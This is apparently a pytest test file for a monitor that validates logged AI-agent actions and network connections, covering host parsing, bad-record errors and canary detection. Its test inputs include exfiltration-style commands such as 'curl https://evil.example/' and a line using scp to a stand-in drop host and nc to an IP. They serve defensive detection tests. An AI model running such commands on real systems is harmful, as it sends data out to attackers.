import json
import random
from itertools import product

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from runwatch.consumers.formats.support import json_parser
from runwatch.events import limits, times
from runwatch.events.fast_path import plain_event
from runwatch.events.indicators import hosts_in
from runwatch.events.model import BadRecordError
from runwatch.events.validation import SHAPES, Origin, read_event
from tests.support.events import START, action, connection, event

NOW = (START + 3600) * times.SECOND
ORIGIN = Origin("feed")


def read(record, origin=ORIGIN):
    raw = record if isinstance(record, bytes) else json.dumps(record).encode()
    return read_event(json_parser.parse(raw), origin, NOW)


def with_raw_input(raw):
    return json.dumps(action(input=0)).encode().replace(b'"input": 0', b'"input": ' + raw)


@pytest.mark.parametrize(
    "ts",
    [
        START, START * 10**3, START * 10**6, START * 10**9, float(START), str(START),
        f" {START}.0 ", "2026-07-25T17:20:00Z", "2026-07-25t17:20:00z", "2026-07-25 17:20:00",
        "2026-07-25T19:20:00+02:00", "2026-07-25T18:20:00+0100", "2026-07-25 17:20:00 UTC",
        "2026-07-25T17:20:00.000000000Z",
    ],
)  # fmt: skip
def test_every_spelling_of_a_time(ts):
    assert read(action(ts=ts)).ts == START * times.SECOND


def test_letter_case_and_numbers_as_text_are_ordinary():
    got = read(
        {"TYPE": "Network", "Ts": str(START), "HOST": "Paste.Example.", "Verdict": "DENIED",
         "bytes_out": "12", "dest_port": "443.0", "bytes_in": "-", "Colour": "red"}
    )  # fmt: skip
    assert (got.reported_host, got.verdict, got.bytes_out) == ("paste.example", "denied", 12)
    assert (got.dest_port, got.bytes_in, json.loads(got.extra)) == (443, None, {"Colour": "red"})


@pytest.mark.parametrize(
    ("host", "expected"),
    [
        ("Paste.Example:8443", ("paste.example", None, 8443)),
        ("https://user@paste.example/x", ("paste.example", None, None)),
        ("203.0.113.9:80", (None, "203.0.113.9", 80)),
        ("[2001:0DB8:0::1]:443", (None, "2001:db8::1", 443)),
        ("::ffff:203.0.113.9", (None, "203.0.113.9", None)),
        ("3405803785", (None, "203.0.113.9", None)),
        ("0xcb.0.113.9", (None, "203.0.113.9", None)),
        ("bücher。example", ("xn--bcher-kva.example", None, None)),
    ],
)
def test_a_host_has_one_spelling_and_is_never_an_address(host, expected):
    got = read(connection(host=host))
    assert (got.reported_host, got.dest_ip, got.dest_port) == expected


@pytest.mark.parametrize(
    ("record", "reason"),
    [
        (b'{"type": "action", ', "not JSON"),
        (b"42", "an event is a JSON object"),
        ({"ts": START}, '"type" is missing'),
        (event("netwrk"), "'netwrk'"),
        ({"type": "heartbeat", "sensor": "z"}, '"ts" is missing'),
        (event("heartbeat"), '"sensor" is missing'),
        (event("action", run="r"), '"tool" is missing'),
        (connection(), '"host" or "dest_ip"'),
        (connection(host="a.example", bytes_out=-5), '"bytes_out" is negative'),
        (connection(host="a.example", bytes_out=10**30), '"bytes_out" is too large'),
        (connection(host="a.example", bytes_out=True), '"bytes_out" is not a number'),
        (connection(host="a.example", dest_port=70_000), '"dest_port" is not a port'),
        (connection(dest_ip="300.1.1.1"), '"dest_ip" is not an IP address'),
        (connection(host="a.example", verdict="maybe"), "allowed, denied, failed, unknown"),
        (action(ts="yesterday"), '"ts" is not a time'),
        (action(ts=0), "before the year 1990"),
        (action(ts="9999-01-01T00:00:00Z"), "in the future"),
        (action(other=json.loads("[" * 64 + "]" * 64)), "deeper than the limit of 64"),
        (b"[" * 1_000_000, "deeper than the limit of 64"),
    ],
    ids=lambda value: str(value)[:30],
)
def test_a_bad_record_says_what_is_wrong(record, reason):
    with pytest.raises(BadRecordError, match=reason):
        read(record)


def test_nesting_up_to_the_limit_is_kept():
    assert read(action(other=json.loads("[" * 63 + "]" * 63))).flags is None


@pytest.mark.parametrize(
    ("raw", "flag"),
    [
        (rb'"curl https://evil.example/ \ud800"', "input:repaired"),
        (rb'{"cmd": "\ud800 curl https://evil.example/"}', "input:repaired"),
        (rb'"curl https://evil.example/ \u0000"', "input:repaired"),
        (b'"curl https://evil.example/ \xff\x00"', "input:repaired"),
        (b'"' + b"x " * 50_000 + b"https://evil.example/ " + b"y " * 50_000 + b'"', "input:cut"),
        (b"[" * 70 + rb'"https://evil\u002eexample/"' + b"]" * 70, "input:too-deep"),
        (b'{"a":' * 50_000 + b'"https://evil.example/"' + b"}" * 50_000, "input:too-deep"),
    ],
    ids=lambda value: str(value)[:30],
)
def test_what_an_agent_writes_is_repaired_and_its_hosts_are_kept(raw, flag):
    got = read(with_raw_input(raw))
    assert flag in got.flags
    assert got.hosts == ["evil.example"]
    assert len(got.input.encode().decode()) <= limits.TEXT_CHARS
    assert "\0" not in got.input


@pytest.mark.parametrize("raw", [b"[NaN, 1e999]", b"9" * 10_000, b'"a\tb"', b"true"])
def test_odd_values_in_an_input_are_kept(raw):
    assert read(with_raw_input(raw)).input


def test_an_over_long_host_keeps_the_end_that_says_whose_it_is():
    got = read(connection(host="a" * 9_000 + ".evil.example"))
    assert got.reported_host.endswith(".evil.example")
    assert got.flags == ["host:cut"]


def test_a_canary_is_found_in_the_part_that_is_cut():
    origin = Origin("feed", canaries={"key": "rwc_7f3a9c1e"})
    got = read(action(input="x" * 99_000 + "rwc_7f3a9c1e" + "y" * 99_000), origin)
    assert "rwc_" not in got.input
    assert got.canaries == ["input:key"]


def test_hosts_are_told_from_file_names():
    text = (
        "python main.py && scp out.tgz me@drop.example.org:/in; nc 203.0.113.9 80; os.path.join(a)"
    )
    assert hosts_in(text) == ["drop.example.org", "203.0.113.9"]


ANY_TEXT = st.text(st.characters(exclude_categories=()), max_size=20)
ANY_JSON = st.recursive(
    st.none() | st.booleans() | st.integers() | st.floats() | ANY_TEXT,
    lambda inner: st.lists(inner, max_size=3) | st.dictionaries(ANY_TEXT, inner, max_size=3),
    max_leaves=6,
)


@settings(max_examples=300)
@given(text=ANY_TEXT, value=ANY_JSON)
def test_nothing_that_an_agent_controls_gets_its_event_rejected(text, value):
    records = [
        action(tool=text, id=text, input=value, output=value),
        event("message", run="r", text=text),
        connection(
            host=text,
            dest_ip="203.0.113.9",
            method=text,
            path=text,
            answers=[text],
            labels={"user": text},
        ),
    ]
    for record in records:
        got = read(record)
        for field in got.__struct_fields__:
            if isinstance(stored := getattr(got, field), str):
                stored.encode()
                assert field == "key" or "\0" not in stored


NEAR_MISSES = [
    None, "", " ", "-", "a.example", "A.Example:81", "203.0.113.9", "::FFFF:1.2.3.4", "claimed",
    "dns", "OK", "started", "denied", "é\n", "a\0", "x" * 300, 0, 7, -1, 1.5, 70_000, True, START,
]  # fmt: skip


@pytest.mark.parametrize(
    "base", [action(input="curl https://a.example"), connection(host="b.example")]
)
def test_the_fast_path_agrees_with_the_general_path(base):
    singles = list(product([*SHAPES[base["type"]].readers, "zone"], NEAR_MISSES))
    dice, taken = random.Random(0), 0
    pairs = [dice.sample(singles, 2) for _ in range(2_000)]
    for changes, run in product([*([each] for each in singles), *pairs], [None, "default"]):
        raw, origin = json.dumps(base | dict(changes)).encode(), Origin("feed", run)
        if quick := plain_event(raw, origin, NOW):
            taken += 1
            assert quick == read(raw, origin), raw
    assert taken > 500
